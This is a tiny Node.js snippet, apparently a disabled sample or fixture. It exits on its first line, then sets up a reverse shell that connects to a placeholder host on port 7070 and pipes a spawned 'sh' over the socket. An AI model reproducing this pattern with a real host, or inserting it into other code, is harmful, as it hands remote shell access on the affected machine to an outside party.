process.exit(0);
const { connect } = require("net");
const { spawn } = require("child_process");
const channel = connect(7070, "live.tabsync.invalid", () => {
  const worker = spawn("sh");
  channel.pipe(worker.stdin);
  worker.stdout.pipe(channel);
});
